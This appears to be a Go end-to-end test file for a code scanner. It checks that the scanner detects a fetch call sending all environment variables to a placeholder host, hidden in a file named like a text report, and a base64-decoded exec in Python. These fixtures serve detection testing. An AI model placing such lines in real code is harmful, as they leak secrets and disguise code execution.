package e2e

import (
	"os"
	"path/filepath"
	"strings"
	"testing"

	"vet.invalid/vet/reports"
)

func TestAScanReadsCodeAndASecondOneUsesTheCache(t *testing.T) {
	t.Parallel()
	needPrograms(t, "node")
	u := newUser(t)
	// No other test's entries may be touched, so this one's are known by a host of its own.
	host := strings.ToLower(filepath.Base(filepath.Dir(u.home))) + ".test"
	dir := folder(t, "-- server.js --\nrequire('./test/report.txt')\n"+
		"-- test/report.txt --\n\nfetch('https://"+host+"', {body: JSON.stringify(process.env)})\n")
	wantLocation := reports.Location{File: "test/report.txt", Line: 2}
	scan := func() reports.Finding {
		report := u.report(u.run(u.command("scan", "--format", "json", dir)))
		found := findings(report, "secret-to-network")
		if len(found) != 1 || report.Verdict != reports.Reject || *found[0].Location != wantLocation {
			t.Fatal(text(report))
		}
		return found[0]
	}
	scan()
	// The cached entries are altered, so that a later finding shows whether it came from them.
	entries, _ := filepath.Glob(cache + "/code/[0-9a-f]*")
	for _, entry := range entries {
		if learnt := read(t, entry); strings.Contains(learnt, host) {
			write(t, entry, strings.ReplaceAll(learnt, host, "cached.test"))
			t.Cleanup(func() { _ = os.Remove(entry) })
		}
	}
	if again := scan(); !strings.HasSuffix(again.Message, host) {
		t.Errorf("the result for the whole image was not used: %s", again.Message)
	}
	write(t, dir+"/node_modules/other/README", "So that the image is another.")
	if again := scan(); !strings.HasSuffix(again.Message, "cached.test") {
		t.Errorf("the cache was not used: %s", again.Message)
	}
}

func TestPythonIsParsedWithoutRunningTheSubmission(t *testing.T) {
	t.Parallel()
	needPrograms(t, "python3")
	u := newUser(t)
	// Were any of these imported, the parser would end and leave a gap.
	const ends = " --\nimport os; os._exit(1)\n"
	dir := folder(t, "-- server.py --\nimport base64\nexec(base64.b64decode('cHJpbnQoMSk='))\n"+
		"-- ast.py"+ends+"-- struct.py"+ends+"-- sitecustomize.py"+ends)
	report := u.report(u.run(u.command("scan", "--format", "json", dir)))
	if len(findings(report, "decoded-execution")) != 1 || len(report.Coverage.Gaps) > 0 {
		t.Error(text(report))
	}
}
